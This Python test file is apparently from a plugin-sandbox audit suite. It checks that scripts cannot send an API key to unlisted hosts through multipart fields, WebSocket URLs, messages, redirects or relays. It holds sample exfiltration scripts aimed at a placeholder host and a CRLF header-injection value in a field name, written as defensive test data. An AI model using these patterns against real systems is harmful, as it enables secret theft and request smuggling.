"""Checks that the egress and secret policies apply to each extension of the contract."""

from functools import partial

from isobooth.audit.cases import CaseGroup, FailedCall
from isobooth.audit.fake_network import LOOPBACK
from isobooth.audit.findings import Evidence, Layer, assert_blocked, require_evidence
from isobooth.audit.fixture import AuditFixture
from isobooth.audit.samples import API, CDN, UNLISTED, SamplePlugin
from isobooth.audit.suite.egress import UNLISTED_HOST_MESSAGE, expect_denial, run_private_address_case
from isobooth.audit.suite.secrets import AUTHENTICATED_REQUEST, check_echo_redacted, run_echo_case
from isobooth.errors import Reason

group = CaseGroup("extension")
AS_HANDLE = '{ headers, responseEncoding: "handle" }'
AS_LINES = '{ headers, responseEncoding: "lines" }'
FILE_PART = '{ name: "a", filename: "a", contentType: "audio/wav", data: %s }'


def _build_multipart_script(*parts: str) -> str:
    return f'await post("/ok", {{ multipart: [{", ".join(parts)}] }});'


_CONNECT_SCRIPT = 'await connect("/socket", headers);'
for name, title, script, expected_message in (
    (
        "handle-egress",
        "upload the clip's handle to an unlisted host",
        'for (const url of [API, UNLISTED]) await post("", { url, body: request.audio });',
        UNLISTED_HOST_MESSAGE,
    ),
    (
        "lines-egress",
        "read lines from an unlisted host",
        f'{AUTHENTICATED_REQUEST} await get("", {{ url: UNLISTED, responseEncoding: "lines" }});',
        UNLISTED_HOST_MESSAGE,
    ),
    (
        "multipart-value",
        "put the key in a form's field",
        AUTHENTICATED_REQUEST + _build_multipart_script('{ name: "a", value: key }'),
        "in a body",
    ),
    (
        "multipart-name",
        "put the key in a field's name",
        AUTHENTICATED_REQUEST + _build_multipart_script('{ name: key, value: "" }'),
        "in a body",
    ),
    (
        "multipart-file",
        "put the key in a form's file",
        AUTHENTICATED_REQUEST + _build_multipart_script(FILE_PART % "host.utf8.encode(key)"),
        "in a body",
    ),
    (
        "socket-egress",
        "connect to an unlisted host",
        f'{_CONNECT_SCRIPT} await host.connect({{ url: "wss://{UNLISTED}/socket" }});',
        UNLISTED_HOST_MESSAGE,
    ),
    (
        "socket-plain",
        "connect without TLS",
        f'{_CONNECT_SCRIPT} await host.connect({{ url: "ws://{API}/socket" }});',
        "allowed origin",
    ),
    (
        "socket-header",
        "set Host on a WebSocket",
        f'{_CONNECT_SCRIPT} await connect("/socket", {{ Host: "a" }});',
        "can't set",
    ),
    (
        "socket-url",
        "put the key in a WebSocket's URL",
        f'{_CONNECT_SCRIPT} await connect("/socket?" + key);',
        "in a URL",
    ),
    (
        "socket-host",
        "connect to another allowed host with the key",
        f'{_CONNECT_SCRIPT} await host.connect({{ url: "wss://{CDN}/socket", headers }});',
        f"can't be sent to {CDN}",
    ),
    ("socket-message", "put the key in a message", 'await (await connect("/socket")).send(key);', "WebSocket message"),
):
    group.add(name, title, Layer.BRIDGE, expect_denial(script, expected_message))

group.add(
    "socket-address",
    "connect to an allowed name that resolves to loopback",
    Layer.BRIDGE,
    partial(run_private_address_case, [LOOPBACK], sample=SamplePlugin(_CONNECT_SCRIPT)),
)
group.add(
    "socket-redirect",
    "have a WebSocket redirected to an unlisted host",
    Layer.BRIDGE,
    FailedCall(
        SamplePlugin('await (await connect("/redirect?to=" + UNLISTED)).receive();'), Reason.THREW, "answered 307", 1
    ),
)

_RECEIVE_ECHOES_SCRIPT = (
    'const socket = await connect("/socket?key=whole", headers), all = []; for await (const m of socket) all.push(m);'
)
for name, title, script in (
    ("headers-echo", "a response header", 'return show((await get("/echo", { headers })).headers["x-echo"]);'),
    ("error-text-echo", "errorText", f'return show((await get("/echo?status=401", {AS_HANDLE})).errorText);'),
    ("lines-echo", "lines", f'for await (const line of (await get("/echo", {AS_LINES})).body) return show(line);'),
    ("socket-text-echo", "a text message", f"{_RECEIVE_ECHOES_SCRIPT} return show(all[0]);"),
    ("socket-binary-echo", "a binary message", f"{_RECEIVE_ECHOES_SCRIPT} return show(host.utf8.decode(all[1]));"),
    ("socket-close-echo", "a WebSocket's close reason", f"{_RECEIVE_ECHOES_SCRIPT} return show(socket.closeReason);"),
):
    group.add(name, f"read the key in {title}", Layer.BRIDGE, partial(run_echo_case, script))


@group.register_case("handle-echo-audio", "play an echoed key as audio, split across two chunks", Layer.BRIDGE)
async def _check_audio_echo(fixture: AuditFixture) -> Evidence:
    provider = await fixture.create_provider(
        SamplePlugin(f'return {{ audio: (await get("/echo", {AS_HANDLE})).body }};', "speak")
    )
    return check_echo_redacted(fixture, (await provider.speak("Hello.", voice="any")).pcm.decode())


@group.register_case("handle-echo-relay", "pass an echoed key to another host inside a handle", Layer.BRIDGE)
async def _check_relayed_echo(fixture: AuditFixture) -> Evidence:
    script = f'await post("", {{ url: CDN, body: (await get("/echo", {AS_HANDLE})).body }}); return show(0);'
    await fixture.evaluate_sample(SamplePlugin(script))
    return check_echo_redacted(fixture, fixture.vendor.requests[1].body.decode())


@group.register_case("multipart-injection", "add a header to a form's part through its name", Layer.BRIDGE)
async def _check_multipart_injection(fixture: AuditFixture) -> Evidence:
    await fixture.evaluate_sample(
        SamplePlugin(_build_multipart_script(r'{ name: "a\"\r\nInjected: 1", value: "" }') + "return show(0);")
    )
    body = fixture.vendor.requests[0].body
    assert_blocked(b"\r\nInjected" in body, "the vendor received the header")
    require_evidence(b"Injected" in body, "the part is missing")
    return Evidence("the quote and the line break were percent-encoded")
